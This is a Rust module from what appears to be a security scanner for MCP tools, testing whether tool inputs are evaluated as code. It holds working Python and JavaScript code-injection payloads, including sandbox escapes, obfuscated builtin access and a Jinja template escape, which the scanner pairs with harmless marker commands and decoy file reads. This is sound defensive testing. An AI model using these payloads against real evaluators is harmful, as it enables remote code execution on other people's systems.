//! Input that Python, JavaScript or a template engine evaluates.

use mcp_assay_kit::{
    Attempt, Audit, Blind, Check, Evidence, Hook, Input, Oracle, Prober, Question, Reach, Role,
    Severity, Sink, Trace, Trial, files,
    oracle::{has_bad_code, has_bad_sql},
    sdk::Proof,
    trace,
    words::{holds, is_one_of},
};

pub const CHECK: Check = Check {
    id: "code-injection",
    title: "Input is evaluated as code",
    remedy: "Parse the input with a grammar that allows only what the tool needs. Do not pass it \
        to an evaluator or use it as a template.",
    owasp: Some("MCP05:2025"),
    cwe: Some("CWE-94"),
    question: Question {
        id: "no-code-injection",
        area: "input-validation",
        title: "Input is not evaluated as code",
        needs_load: false,
    },
    declared_reach: |tool, _| tool.execution_reach(),
    rate: |evidence| evidence.severity(Severity::Critical),
    describe,
    hooks: &[Hook::WholeInput(whole_code), Hook::Execution(at_evaluator), Hook::Blind(blind)],
};

/// Expressions that run `CMD`. After the first of each language come those that get out of the
/// usual makeshift sandboxes.
const PYTHON: &[(&str, &str)] = &[
    ("python", "__import__('os').system('CMD')"),
    (
        "python-without-builtins",
        "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='_wrap_close'][0]\
         .__init__.__globals__['system']('CMD')",
    ),
    ("python-spelled-out", "eval('_'*2+'imp'+'ort'+'_'*2+'(\"o'+'s\").sys'+'tem(\"CMD\")')"),
    (
        "python-getattr",
        "getattr(getattr(getattr(len,'_'*2+'self'+'_'*2),'_'*2+'imp'+'ort'+'_'*2)('o'+'s'),\
         'sys'+'tem')('CMD')",
    ),
    // Python reads a full-width letter in a name as the plain one.
    ("python-full-width", "_\u{ff3f}\u{ff49}mport_\u{ff3f}('o'+'s').\u{ff53}ystem('CMD')"),
    ("python-allowed-module", "import random\nrandom._os.system('CMD')"),
];
const JAVASCRIPT: &[(&str, &str)] = &[
    (
        "javascript",
        "(p=>(p.getBuiltinModule||p.mainModule.require)('child_process'))(process).execSync('CMD')",
    ),
    ("javascript-require", "require('child_process').execSync('CMD')"),
    ("javascript-import", "import('child_process').then(m=>m.execSync('CMD'),e=>0).catch(e=>0)"),
    (
        "javascript-context-escape",
        "(p=>(p.getBuiltinModule||p.mainModule.require)('child_process'))\
         (this.constructor.constructor('return process')()).execSync('CMD')",
    ),
    (
        "javascript-spelled-out",
        "(p=>(p.getBuiltinModule||p['main'+'Module']['req'+'uire'])('child_'+'pro'+'cess'))\
         (this['constr'+'uctor']['constr'+'uctor']('return pro'+'cess')())['ex'+'ecSync']('CMD')",
    ),
];
/// Expressions that read `PATH`, for an evaluator that can start no program: in Python, Node,
/// QuickJS and Lua.
const READS: [&str; 4] = [
    "open('PATH').read()",
    "require('fs').readFileSync('PATH','utf8')",
    "std.loadFile('PATH')",
    "io.open('PATH'):read('*a')",
];
/// Expressions that put 42 after `WORD` through a function of their own, which no calculator takes.
/// The second shows it in an error, for a tool that returns no value.
const COMPUTATIONS: [&str; 3] =
    ["(lambda:'WORD%d'%42)()", "int((lambda:'WORD%d'%42)())", "(()=>'WORD'+6*7)()"];
/// Ways out of a string literal in generated source.
const LITERALS: &[(&str, &str)] =
    &[("single-quote", "'+str(EXPR)+'"), ("double-quote", "\"+str(EXPR)+\"")];
/// The marks around an expression in each family of template engines.
const TEMPLATES: &[(&str, &str)] =
    &[("{{", "}}"), ("${", "}"), ("<%=", "%>"), ("#{", "}"), ("{", "}")];
const JINJA: &str = "cycler.__init__.__globals__.os.system('CMD')";

fn describe(evidence: &Evidence) -> String {
    match (evidence.proof, evidence.oracle) {
        (Some(Proof::MarkerRun(_)), _) => "was evaluated as code, and ran a program".into(),
        (_, Oracle::Unescaped { .. }) => "went into a script with its quote unescaped".into(),
        _ if evidence.case.technique == "template" => "was evaluated as a template".into(),
        (_, Oracle::File { .. }) => {
            format!("was evaluated as code, and {}", evidence.effect_or("read a file"))
        }
        _ => evidence.effect_or("was evaluated as code"),
    }
}

fn languages(audit: &Audit) -> Vec<&'static [(&'static str, &'static str)]> {
    let (python, javascript) = audit.languages();
    [(PYTHON, python), (JAVASCRIPT, javascript)]
        .into_iter()
        .filter(|(_, may)| *may)
        .map(|(forms, _)| forms)
        .collect()
}

/// The probe for an expression. Where there is no marker, it computes a word instead.
fn payload(prober: &Prober, technique: &'static str, expression: &str) -> (String, Attempt) {
    let token = prober.token();
    let (command, oracle) = match &prober.audit.layout.marker {
        Some(marker) => (format!("{marker} {token}"), Oracle::Marker { token }),
        None => (format!("printf {token}%s 42"), Oracle::Text { text: format!("{token}42") }),
    };
    let mut code = expression.replace("CMD", &command);
    if matches!(oracle, Oracle::Text { .. }) {
        code = code.replace(&format!("system('{command}')"), &format!("popen('{command}').read()"));
    }
    (code, Attempt::new(technique, oracle))
}

/// For a tool that says that it runs code. Returns whether it ran.
fn whole_code(prober: &Prober, input: &Input) -> bool {
    if Role::of(prober.tool, &input.field) != Role::Code || !prober.tool.runs_code() {
        return false;
    }
    let ran = trace::together(prober, &[input]).iter().any(|trace| run_code(prober, trace));
    prober.add_capability("runs-code", ran, &format!("Runs the code in `{}`.", input.parameter));
    ran
}

fn at_evaluator(prober: &Prober, trace: &Trace) -> bool {
    let sinks = &trace.sinks;
    let is_expression = trace.role == Role::Code && !prober.tool.runs_code() && !sinks.request;
    (sinks.script.is_some() || is_evaluated(trace) || is_expression) && run_code(prober, trace)
}

fn is_evaluated(trace: &Trace) -> bool {
    trace.sinks.evaluator || trace.suspects(Sink::Evaluator) && trace.sinks.shell.is_none()
}

/// For an input that is code, or was seen to be taken for it. Returns whether code ran.
fn run_code(prober: &Prober, trace: &Trace) -> bool {
    let (input, tool) = (trace.input, prober.tool);
    let is_declared = tool.runs_code() && trace.role == Role::Code;
    let mut reach = match () {
        () if is_declared && !tool.limits_execution() => Reach::Declared,
        () if is_declared => Reach::Limited,
        () => Reach::Unguarded,
    };
    if trace.sinks.script.as_deref().is_some_and(|name| !is_one_of(name, "python|node")) {
        return !is_declared && foreign_script(prober, input);
    }
    // A server may hand code to an interpreter for another language than its own.
    let is_open = is_declared || trace.sinks.script.is_some();
    let families = if is_open { vec![PYTHON, JAVASCRIPT] } else { languages(prober.audit) };
    for round in 0..PYTHON.len().max(JAVASCRIPT.len()) {
        let mut was_refused = false;
        for (technique, expression) in families.iter().filter_map(|forms| forms.get(round)) {
            let (code, attempt) = payload(prober, technique, expression);
            let attempt = attempt.reach(reach);
            let trial = prober.deliver(input, code, &attempt);
            if prober.file(Some(input), &attempt, &trial).is_flaw() {
                return true;
            }
            was_refused |= trial.call.is_refusal();
        }
        if was_refused {
            reach = Reach::Limited;
        }
    }
    let computes = prober.audit.layout.engine == "wasmtime" && compute(prober, input, is_declared);
    read_decoy(prober, &[input], reach)
        || computes
        || !is_declared && out_of_literal(prober, input, &families)
}

/// Returns whether code ran. That is all that shows in a Wasm guest which can reach nothing.
fn compute(prober: &Prober, input: &Input, is_declared: bool) -> bool {
    let reach = if is_declared { Reach::Declared } else { Reach::Minor };
    COMPUTATIONS.iter().any(|form| {
        let word = prober.token();
        let attempt = Attempt::new("computation", Oracle::Text { text: format!("{word}42") });
        prober.probe(input, form.replace("WORD", &word), &attempt.reach(reach))
    })
}

/// Returns whether code in one of the inputs read a file.
fn read_decoy(prober: &Prober, inputs: &[&Input], reach: Reach) -> bool {
    let Some(decoy) = prober.audit.decoy("outside-file", None) else { return false };
    let attempt = Attempt::new("read-file", files::decoy_read(decoy)).reach(reach);
    READS.iter().any(|form| {
        let code = form.replace("PATH", &decoy.path);
        let probes = inputs.iter().map(|input| (*input, code.clone(), attempt.clone()));
        prober.probe_batch(probes.collect()).iter().any(|(was_read, _)| *was_read)
    })
}

fn out_of_literal(prober: &Prober, input: &Input, families: &[&[(&'static str, &str)]]) -> bool {
    families.iter().map(|forms| forms[0]).any(|(language, expression)| {
        LITERALS.iter().any(|(technique, literal)| {
            let literal = literal.replace("str", if language == "python" { "str" } else { "" });
            let (code, attempt) = payload(prober, technique, &literal.replace("EXPR", expression));
            prober.probe(input, code, &attempt)
        })
    })
}

/// AppleScript and PowerShell cannot run here, so all that shows is a quote left unescaped.
fn foreign_script(prober: &Prober, input: &Input) -> bool {
    let text = format!("{}\"{}", prober.token(), prober.token());
    let attempt = Attempt::new("unescaped-quote", Oracle::Unescaped { text: text.clone() });
    prober.probe(input, text, &attempt.cause("script"))
}

/// An evaluator inside the server leaves no trace, so each input gets the plainest probes.
fn blind(prober: &Prober, blind: &Blind) {
    templates(prober, &blind.inputs(Blind::is_plain));
    let inputs = blind.inputs(|trace| Blind::is_plain(trace) && !is_evaluated(trace));
    if prober.audit.layout.engine == "wasmtime" {
        read_decoy(prober, &inputs, Reach::Unguarded);
    }
    for forms in languages(prober.audit) {
        let probes = inputs.iter().map(|input| {
            let (code, attempt) = payload(prober, forms[0].0, forms[0].1);
            (*input, code, attempt)
        });
        for (input, (ran, trial)) in inputs.iter().zip(prober.probe_batch(probes.collect())) {
            if !ran && has_bad_code(&trial.call) && prober.fell_short(&trial) {
                out_of_literal(prober, input, &[forms]);
            }
            // A filter that objects to one of the words guards an evaluator.
            let is_filtered = !ran
                && holds(&trial.call.gist, "import|dunder|process|code|expression|pattern")
                && holds(&trial.call.gist, "forbidden|not allowed|blocked|dangerous|unsafe")
                && !trial.call.calls_out();
            let trace = blind.traces.iter().find(|trace| std::ptr::eq(trace.input, *input));
            if let Some(trace) = trace.filter(|_| is_filtered) {
                run_code(prober, trace);
            }
        }
    }
    for (trace, quoted) in blind.stray_quotes(prober) {
        let broke_code = has_bad_code(quoted.last()) && !has_bad_code(trace.trial.last());
        if broke_code && !has_bad_sql(quoted.last()) {
            out_of_literal(prober, trace.input, &languages(prober.audit));
        }
    }
}

/// Looks for arithmetic in each family's marks, and then for a way to run code.
fn templates(prober: &Prober, inputs: &[&Input]) {
    let factors = |index: usize, family: usize| (7919 + index, 1009 + family);
    let values = inputs.iter().enumerate().map(|(index, input)| {
        let products = TEMPLATES.iter().enumerate().map(|(family, (open, close))| {
            let (a, b) = factors(index, family);
            format!("{open}{a}*{b}{close}")
        });
        (*input, Vec::from_iter(products).join(" "))
    });
    let attempt = |index, family| {
        let (a, b) = factors(index, family);
        Attempt::new("template", Oracle::Text { text: (a * b).to_string() }).reach(Reach::Minor)
    };
    let computed = |index, trial: &Trial| {
        (0..TEMPLATES.len()).find(|family| prober.shown(&attempt(index, *family), trial).is_flaw())
    };
    let trials = prober
        .send_batch(&Vec::from_iter(values), &|index, trial| computed(index, trial).is_some());
    for (index, (input, trial)) in inputs.iter().zip(&trials).enumerate() {
        let family = computed(index, trial);
        prober.file(Some(input), &attempt(index, family.unwrap_or(0)), trial);
        if let Some(family) = family {
            run_in_template(prober, input, TEMPLATES[family]);
        }
    }
}

fn run_in_template(prober: &Prober, input: &Input, (open, close): (&str, &str)) {
    let through_constructor = format!("range.constructor(\"return {}\")()", JAVASCRIPT[0].1);
    let own = if open == "{{" { vec![JINJA, &through_constructor] } else { Vec::new() };
    for expression in own.into_iter().chain(languages(prober.audit).iter().map(|forms| forms[0].1))
    {
        let (code, attempt) =
            payload(prober, "template-code", &format!("{open} {expression} {close}"));
        if prober.probe(input, code, &attempt) {
            return;
        }
    }
}

#[cfg(test)]
mod tests {
    use mcp_assay_kit::testing::*;

    use super::*;

    /// Knows `os.system`, and no other Python.
    fn evaluate(call: &mut Call, code: &str) -> Result<String, Failure> {
        let command = code.strip_prefix("__import__('os').system('");
        if let Some(command) = command.and_then(|rest| rest.strip_suffix("')")) {
            call.exec(&Vec::from_iter(command.split(' ')));
        }
        Ok("0".into())
    }

    #[test]
    fn an_evaluator_is_a_flaw_unless_it_is_the_tools_purpose() {
        let results = Script::new()
            .tool("convert", "", texts(&["amount"]), |call| evaluate(call, call.text("amount")))
            .tool("run_python", "", texts(&["code"]), |call| evaluate(call, call.text("code")))
            .run(&[CHECK]);
        assert_eq!(results.of("convert"), ["critical amount python"]);
        assert!(results.of("run_python").is_empty());
        assert_eq!(results.capabilities[0].kind, "runs-code");
    }

    #[test]
    fn an_evaluator_that_can_start_nothing_is_shown_by_a_read() {
        let evaluate = |call: &mut Call| match call.text("formula").strip_prefix("open('") {
            Some(rest) => call.read(rest.trim_end_matches("').read()")),
            None => Ok("2".into()),
        };
        let results = Script::new().tool("sum", "", texts(&["formula"]), evaluate).run(&[CHECK]);
        assert_eq!(results.of("sum"), ["critical formula read-file"]);
    }

    #[test]
    fn an_evaluator_that_reaches_nothing_is_shown_by_a_computation() {
        let compute = |call: &mut Call| {
            let word =
                call.text("formula").strip_prefix("(lambda:'").and_then(|it| it.split_once('%'));
            Ok(word.map_or("2".into(), |(word, _)| format!("{word}42")))
        };
        let results = Script::new()
            .with_layout(|mut layout| {
                layout.engine = "wasmtime".into();
                layout
            })
            .tool("sum", "", texts(&["formula"]), compute)
            .tool("run_python", "", texts(&["formula"]), compute)
            .tool("echo", "", texts(&["formula"]), |call| Ok(call.text("formula").into()))
            .run(&[CHECK]);
        assert_eq!(results.of("sum"), ["low formula computation"]);
        assert!(results.of("echo").is_empty() && results.of("run_python").is_empty());
        assert!(results.capabilities[0].observed);
    }

    #[test]
    fn a_computed_template_is_told_from_an_echo() {
        let fill = |call: &mut Call| Ok(call.text("letter").replace("{{7919*1009}}", "7990271"));
        let results = Script::new()
            .tool("fill", "", texts(&["letter"]), fill)
            .tool("echo", "", texts(&["letter"]), |call| Ok(call.text("letter").into()))
            .run(&[CHECK]);
        assert_eq!(results.of("fill"), ["low letter template"]);
        assert!(results.of("echo").is_empty());
    }
}
